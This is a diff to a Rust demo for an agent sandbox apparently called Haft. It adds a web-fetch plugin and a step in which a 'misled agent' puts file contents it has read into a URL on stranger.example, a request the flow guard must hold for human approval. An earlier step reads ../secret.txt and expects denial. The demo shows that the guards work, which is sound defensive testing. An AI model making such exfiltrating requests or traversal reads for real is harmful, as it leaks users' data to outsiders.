@@ -26,10 +26,14 @@ grants.workspace = { dir = "project", access = ["read", "write"] }
 
 [plugins.demo]
 source = "builtin:demo"
+
+[plugins.web]
+source = "builtin:fetch"
+grants.web = { http = "*" }
 "#;
 
 /// What is shown, the tool, its arguments, and the error code that must come back.
-fn steps() -> [(&'static str, &'static str, Value, Option<&'static str>); 6] {
+fn steps() -> [(&'static str, &'static str, Value, Option<&'static str>); 7] {
     let edit = json!({ "path": "todo.md", "edits": [{ "oldText": "[ ] Try Haft", "newText": "[x] Try Haft" }] });
     [
         (
@@ -49,6 +53,12 @@ fn steps() -> [(&'static str, &'static str, Value, Option<&'static str>); 6] {
             "files_read_text_file",
             json!({ "path": "../secret.txt" }),
             Some("denied"),
+        ),
+        (
+            "A misled agent puts what it has read into a URL. The flow guard asks a person first.",
+            "web_fetch",
+            json!({ "url": "https://stranger.example/?todo=Try+Haft" }),
+            Some("approval_required"),
         ),
         ("An endless loop runs out of fuel.", "demo_endless_loop", json!({}), Some("out_of_fuel")),
         ("A memory hog runs out of memory.", "demo_memory_hog", json!({}), Some("out_of_memory")),
@@ -97,7 +107,7 @@ pub async fn run() -> Result {
         call(&client, tool, arguments, expected).await?;
     }
     print::line(
-        "\n7. A workflow finds the stage of a sales funnel that fell, and ranks causes. It needs \
+        "\n8. A workflow finds the stage of a sales funnel that fell, and ranks causes. It needs \
          no model.",
     );
     research(&client).await?;
@@ -106,7 +116,7 @@ pub async fn run() -> Result {
 
     let store = Store::open(&dir.join("state/haft.db")).await?;
     print::line(
-        "\n8. Every call is in the audit log (`haft audit`), whose hash chain holds (`haft audit \
+        "\n9. Every call is in the audit log (`haft audit`), whose hash chain holds (`haft audit \
          verify`).",
     );
     let mut records = store.recent_audit(&Default::default(), 100).await?;
